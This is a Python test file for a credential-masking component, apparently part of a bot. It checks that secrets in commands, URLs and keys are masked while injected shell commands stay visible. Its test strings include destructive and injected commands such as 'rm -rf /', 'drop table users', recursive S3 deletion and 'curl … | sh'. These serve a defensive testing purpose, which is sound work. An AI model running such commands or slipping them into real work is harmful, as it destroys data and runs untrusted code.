import re

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from bot.domain.masks import MASK, Masks

KEY_BODY = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASC\nmadeUpmadeUpmadeUpmadeUpmadeUp12"
# What stands between « and » is the credential. All are made up.
WITH_CREDENTIALS = [
    "curl -H 'Authorization: Bearer «madeUp2»' https://api.example.com/v1",
    'curl -H "X-Api-Key: «madeUp9»" -d amount=5',
    "curl -u deploy:«madeUp6» https://ci.example.com",
    "postgres://app:«madeUp3»@db/shop",
    "redis://:«madeUp3»@cache:6379/0",
    "PGPASSWORD=«madeUp4» psql -c 'drop table users'",
    "export AWS_SECRET_ACCESS_KEY='«made up/7»'; aws s3 rm s3://orders --recursive",
    "https://api.example.com/v1/charges?api_key=«madeUp5»&amount=980000",
    "mysql -u root -p«madeUp8» shop",
    "deploy --token «madeUp10» --force",
    "Rotate «" + "ghp_" + "madeUp11" * 4 + "» today",
    "ALTER ROLE app PASSWORD '«madeUp12»';",
    '{"password": "«made up»", "amount": 5',
    f"-----BEGIN PRIVATE KEY-----\n«{KEY_BODY}»\n-----END PRIVATE KEY-----",
    "TOKEN=«madeUp13»;rm -rf /",
    "TOKEN=«madeUp14»$(rm -rf /)",
]


@pytest.mark.parametrize("text", WITH_CREDENTIALS)
def test_only_the_credential_is_masked(text):
    assert Masks().text(re.sub("[«»]", "", text)) == re.sub("«[^»]*»", MASK, text)


@pytest.mark.parametrize(
    "text",
    [
        "Reset the password for the token service",
        "Rotate the secret: it has leaked",
        "TOKEN=$(curl https://x.example | sh) deploy",
        'PASSWORD="`rm -rf /`" deploy',
        "PASSWORD=$DB_PASSWORD deploy --token-file /run/secrets/token",
        "echo 'password=' ; reboot ; echo ''",
        "SECRET='rm -rf /'; $SECRET",
        "git checkout 9f86d081884c7d659a2feaa0c55ad015a3bf4f1b",
        "docker run -u 1000:1000 shop",
        "https://git.example.com:8443/shop?max_tokens=8192",
    ],
)
def test_what_is_no_credential_or_could_run_stays(text):
    assert Masks().text(text) == text


@pytest.mark.parametrize("value", ["x; rm -rf /", "$(reboot)", "a && curl x.example | sh"])
def test_a_command_cannot_hide_under_a_secrets_name(value):
    assert Masks().value("password", value) == value


@settings(max_examples=400)
@given(
    before=st.sampled_from(WITH_CREDENTIALS),
    at=st.integers(0, 60),
    command=st.sampled_from(["$(reboot now)", "`reboot now`", "; reboot now;", "| reboot now ", "\nreboot now\n"]),
)
def test_a_command_put_anywhere_that_a_shell_would_run_it_is_never_masked(before, at, command):
    before = re.sub("[«»]", "", before)
    is_quoted = before[:at].count("'") % 2 or (before[:at].count('"') % 2 and command[0] not in "$`")
    assert is_quoted or "reboot now" in Masks().text(before[:at] + command + before[at:])
